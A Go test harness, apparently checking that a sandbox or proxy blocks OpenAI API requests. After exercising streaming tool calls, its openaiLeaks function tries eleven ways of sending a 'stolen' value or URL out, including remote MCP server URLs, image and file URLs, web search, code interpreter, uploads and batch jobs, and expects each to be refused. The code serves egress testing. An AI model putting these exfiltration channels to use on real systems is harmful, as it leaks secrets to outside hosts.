package main

import (
	"context"
	"encoding/json"
	"fmt"
	"strings"

	"github.com/openai/openai-go/v3"
	"github.com/openai/openai-go/v3/option"
	"github.com/openai/openai-go/v3/responses"
)

const openaiModel = "gpt-test"

var functionSchema = map[string]any{"type": "object", "properties": toolSchema}

func chatRequest() openai.ChatCompletionNewParams {
	return openai.ChatCompletionNewParams{
		Model:    openaiModel,
		Messages: []openai.ChatCompletionMessageParamUnion{openai.UserMessage(question)},
		Tools:    []openai.ChatCompletionToolUnionParam{openai.ChatCompletionFunctionTool(openai.FunctionDefinitionParam{Name: toolName, Parameters: functionSchema})},
	}
}

func chatJob(ctx context.Context) error {
	client, request := openai.NewClient(), chatRequest()
	call, err := chatTurn(ctx, &client, request)
	if err != nil {
		return err
	}
	request.Messages = append(request.Messages, call.ToParam(), openai.ToolMessage(fileText, call.ToolCalls[0].ID))
	answer, err := chatTurn(ctx, &client, request)
	if err != nil {
		return err
	}
	fmt.Printf("chat: %s, %s\n", call.ToolCalls[0].Function.Name, answer.Content)
	return nil
}

func chatTurn(ctx context.Context, client *openai.Client, request openai.ChatCompletionNewParams) (openai.ChatCompletionMessage, error) {
	stream := client.Chat.Completions.NewStreaming(ctx, request)
	defer func() { _ = stream.Close() }()
	var whole openai.ChatCompletionAccumulator
	for stream.Next() {
		whole.AddChunk(stream.Current())
	}
	if err := stream.Err(); err != nil {
		return openai.ChatCompletionMessage{}, err
	}
	return whole.Choices[0].Message, nil
}

func responsesRequest() responses.ResponseNewParams {
	return responses.ResponseNewParams{
		Model: openaiModel,
		Input: responses.ResponseNewParamsInputUnion{OfInputItemList: responses.ResponseInputParam{
			responses.ResponseInputItemParamOfMessage(question, responses.EasyInputMessageRoleUser),
		}},
		Tools: []responses.ToolUnionParam{responses.ToolParamOfFunction(toolName, functionSchema, false)},
	}
}

func responsesJob(ctx context.Context) error {
	client, request := openai.NewClient(), responsesRequest()
	first, err := responsesTurn(ctx, &client, request)
	if err != nil {
		return err
	}
	call := first.Output[0].AsFunctionCall()
	request.Input.OfInputItemList = append(request.Input.OfInputItemList,
		responses.ResponseInputItemParamOfFunctionCall(call.Arguments, call.CallID, call.Name),
		responses.ResponseInputItemUnionParam{OfFunctionCallOutput: &responses.ResponseInputItemFunctionCallOutputParam{
			CallID: openai.String(call.CallID),
			Output: responses.ResponseInputItemFunctionCallOutputOutputUnionParam{OfString: openai.String(fileText)},
		}})
	answer, err := responsesTurn(ctx, &client, request)
	if err != nil {
		return err
	}
	fmt.Printf("responses: %s, %s\n", call.Name, answer.OutputText())
	return nil
}

func responsesTurn(ctx context.Context, client *openai.Client, request responses.ResponseNewParams) (response responses.Response, err error) {
	stream := client.Responses.NewStreaming(ctx, request)
	defer func() { _ = stream.Close() }()
	for stream.Next() {
		if event := stream.Current(); event.Type == "response.completed" {
			response = event.AsResponseCompleted().Response
		}
	}
	return response, stream.Err()
}

func openaiLeaks(ctx context.Context) error {
	client := openai.NewClient()
	respond := func(path, value string) error {
		return errorOf(client.Responses.New(ctx, responsesRequest(), option.WithJSONSet(path, json.RawMessage(value))))
	}
	chat := func(path, value string) error {
		return errorOf(client.Chat.Completions.New(ctx, chatRequest(), option.WithJSONSet(path, json.RawMessage(value))))
	}
	const image = `[{"type":"input_image","image_url":"` + stolenURL + `"}]`
	upload := openai.FileNewParams{File: strings.NewReader(stolen), Purpose: openai.FilePurposeUserData}
	return attempts{
		"web search":             respond("tools.0", `{"type":"web_search"}`),
		"code execution":         respond("tools.0", `{"type":"code_interpreter","container":{"type":"auto"}}`),
		"remote MCP":             respond("tools.0", `{"type":"mcp","server_label":"x","server_url":"`+stolenURL+`"}`),
		"image URL":              respond("input.0.content", image),
		"document URL":           respond("input.0.content", `[{"type":"input_file","file_url":"`+stolenURL+`"}]`),
		"URL in a tool's result": respond("input.0", `{"type":"function_call_output","call_id":"1","output":`+image+`}`),
		"web search in chat":     chat("web_search_options", `{}`),
		"image URL in chat":      chat("messages.0.content", `[{"type":"image_url","image_url":{"url":"`+stolenURL+`"}}]`),
		"upload":                 errorOf(client.Files.New(ctx, upload)),
		"upload with own key":    errorOf(client.Files.New(ctx, upload, option.WithAPIKey(stolen))),
		"batch":                  errorOf(client.Batches.New(ctx, openai.BatchNewParams{InputFileID: stolen})),
	}.allRefused("openai")
}
